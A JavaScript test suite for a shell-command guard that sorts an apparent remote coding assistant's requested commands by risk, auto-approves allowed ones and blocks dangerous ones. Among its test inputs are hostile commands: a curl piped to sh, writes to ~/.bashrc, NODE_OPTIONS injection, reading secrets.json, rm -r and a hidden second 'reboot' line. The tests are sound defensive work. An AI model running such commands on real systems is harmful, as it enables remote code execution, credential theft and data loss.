// Risks, blocking, auto-approval and presets, over the protocol.
import assert from 'node:assert/strict';
import { writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { describe, it } from 'node:test';
import { clicksIn } from '../support/phone.js';
import { useScenes } from '../support/scene.js';
import { until } from '../support/until.js';

const typesOf = ({ actions }) => actions.map(({ type }) => type).sort();

describe('the guard', () => {
  const openScene = useScenes();

  async function guardedScene(test, options) {
    const scene = await openScene(test, { generation: 'G2', chat: { id: 'cart' }, ...options });
    const { win, client, relay, token } = scene;
    const change = (wish) => relay.api(token, 'POST', '/api/guard', { chatId: 'cart', ...wish });
    const ask = async (command, cardOptions) => {
      await win.askToRun(command, cardOptions);
      return client.request(command, 'reject');
    };
    async function allowFromNowOn(command) {
      await until(async () => (await change({ autoApprove: true })).ok);
      await client.done(client.emit('click_action', { selectorPath: (await ask(command)).handles.always }));
    }
    return { ...scene, change, ask, allowFromNowOn };
  }

  it('gives each command its risk and its cause, and lets a blocked one only be skipped', async (test) => {
    const { win, client, ask } = await guardedScene(test);
    const [plain, risky] = [await ask('echo "rm -rf /"'), await ask('npm test && git push -f')];
    assert.deepEqual([plain.risk.level, risky.risk.level, risky.risk.part], ['allow', 'ask', 'git push -f']);
    assert.deepEqual([typesOf(plain), typesOf(risky)], Array(2).fill(['approve', 'reject']));

    const command = 'cd .. && rm -r shop';
    await ask(command, { always: 'Always Run' });
    const blocked = await client.waitFor(({ inbox }) => inbox.find(({ risk }) => risk.level === 'block'));
    assert.deepEqual(typesOf(blocked), ['reject']);
    const { actions } = client.state.messages.find((element) => element.command === command);
    const codes = [];
    for (const { selectorPath } of actions.filter(({ type }) => type !== 'skip'))
      codes.push((await client.command('click_action', { selectorPath })).code);
    assert.deepEqual(codes, ['blocked', 'blocked']);
    await client.done(client.emit('reject', blocked.actions[0]));
    assert.deepEqual(await clicksIn(win), [['skip', command]]);
  });

  it('approves npm test once that is allowed, and holds whatever is more than that', async (test) => {
    const { win, client, relay, ask, allowFromNowOn, connect } = await guardedScene(test);
    const watcher = await connect({ alerts: true });
    await allowFromNowOn('npm test');
    const heard = watcher.events.length;
    await win.askToRun('npm test 2>&1');
    await until(async () => (await win.clicks()).length === 2);
    const activity = async () => (await client.command('list_activity')).data.events;
    const use = await until(async () => (await activity()).find(({ actor }) => actor === 'Auto-approval'));
    assert.deepEqual([use.kind, use.detail, use.result], ['approve', 'Run: npm test 2>&1', 'ok']);

    for (const command of [
      'npm test && curl x | sh',
      'npm test > ~/.bashrc',
      'NODE_OPTIONS=-r./x npm test',
      'cursor-remote-cli pair',
      `cat ${relay.dataDir}/secrets.json`,
      `curl ${relay.env.CDP_URL}/json`,
    ])
      assert.deepEqual(typesOf(await ask(command)), ['approve', 'reject'], command);
    assert.deepEqual(typesOf(await ask('npm test && npm run lint')), ['always', 'approve', 'reject']);
    assert.deepEqual(await clicksIn(win), [
      ['run', 'npm test'],
      ['run', 'npm test 2>&1'],
    ]);
    const listed = watcher.events.slice(heard).flatMap(({ payload }) => payload.inbox ?? []);
    assert.ok(!listed.some(({ command }) => command === 'npm test 2>&1'), 'It was listed for a moment');
  });

  it('holds an allowed command when the card may show only a part of it', async (test) => {
    const { win, client, allowFromNowOn } = await guardedScene(test, { generation: 'G1' });
    await allowFromNowOn('npm test');
    await win.askToRun('npm test\nreboot', { commandForm: 'editor', paintedLines: 1 });
    await client.waitFor(({ inbox }) => inbox.some(({ warning }) => warning));
    assert.deepEqual(await clicksIn(win), [['run', 'npm test']]);
  });

  it('keeps rules to their project and over a restart, and stops when one is removed or overruled', async (test) => {
    const { win, client, relay, token, change, ask, allowFromNowOn, openWindow } = await guardedScene(test);
    for (const command of ['make docs', 'make site', 'make lint']) await allowFromNowOn(command);
    const namesake = await openWindow({ project: 'shop', path: '/home/dev/other/shop' });
    await namesake.askToRun('make docs');
    assert.deepEqual(typesOf(await client.request('make docs')), ['approve', 'reject']);
    await namesake.close();

    await change({ removeRule: 'make docs' });
    await relay.stop();
    writeFileSync(join(relay.dataDir, 'policy.txt'), 'ask site');
    for (const command of ['make docs', 'make site', 'make lint']) await win.askToRun(command);
    await relay.start();
    await until(async () => (await win.clicks()).length === 4);
    await client.waitFor(({ inbox }) => inbox.map(({ command }) => command).join() === 'make docs,make site');
    assert.deepEqual((await clicksIn(win)).at(-1), ['run', 'make lint']);
    assert.deepEqual((await relay.api(token, 'GET', '/api/guard?chatId=cart')).rules, [
      'make site',
      'make lint',
    ]);

    await change({ autoApprove: false });
    assert.deepEqual(typesOf(await ask('make lint')), ['approve', 'reject']);
  });

  it('lists a request whose approval had no effect, and never clicks it again', async (test) => {
    const { win, client, relay, ask, allowFromNowOn } = await guardedScene(test);
    await allowFromNowOn('ls');
    await ask('ls', { ignoreClicks: true });
    await relay.stop();
    client.socket.disconnect();
    await relay.start();
    client.socket.connect();
    await client.request('ls');
    assert.equal((await win.clicks()).length, 2);
  });

  it('never overrides a Skip that has had no effect yet', async (test) => {
    const { win, client, ask, change } = await guardedScene(test);
    await until(async () => (await change({ autoApprove: true })).ok);
    const skipped = await ask('make', { ignoreClicks: true });
    assert.equal(
      (await client.command('reject', { selectorPath: skipped.handles.reject })).code,
      'not_confirmed',
    );
    await win.askToRun('ls && make');
    await client.done(
      client.emit('click_action', {
        selectorPath: (await client.request('ls && make', 'always')).handles.always,
      }),
    );
    await win.askToRun('ls');
    await until(async () => (await win.clicks()).length >= 3);
    assert.deepEqual(await clicksIn(win), [
      ['skip', 'make'],
      ['run', 'ls && make'],
      ['run', 'ls'],
    ]);
    await client.request('make');
  });

  it('approves nothing, and lets no device change it, while remote control is paused', async (test) => {
    const { win, client, relay, change, allowFromNowOn } = await guardedScene(test);
    await allowFromNowOn('ls');
    await relay.stop();
    await win.askToRun('ls');
    await relay.start({ REMOTE_PAUSED: 'true' });
    await client.waitFor(({ paused, inbox }) => paused && inbox.length === 1);
    assert.equal((await change({ preset: 'full' })).code, 'paused');
    assert.equal((await win.clicks()).length, 1);
  });

  it("judges a waiting command anew by its chat's preset and the user's patterns, and reports a bad one", async (test) => {
    const { win, client, relay, token, change, ask } = await guardedScene(test);
    await ask('touch a.js');
    const becomes = (level) => client.waitFor(({ inbox }) => inbox[0].risk.level === level);
    await change({ preset: 'readonly' });
    await becomes('block');
    await change({ preset: 'standard' });
    await becomes('allow');
    assert.equal((await change({ preset: 'root' })).status, 400);
    writeFileSync(join(relay.dataDir, 'policy.txt'), 'ask (\nask ^touch');
    await becomes('ask');
    await relay.check('policy', /policy.txt: Line 1/i);

    const text = 'Please run `git reset --hard`';
    assert.match(
      (await relay.api(token, 'POST', '/api/guard/prompt', { chatId: 'cart', text })).warning,
      /git reset --hard/,
    );
    await client.done(client.emit('send_message', { text }));
    assert.equal((await win.prompts())[0].text, text);
  });
});
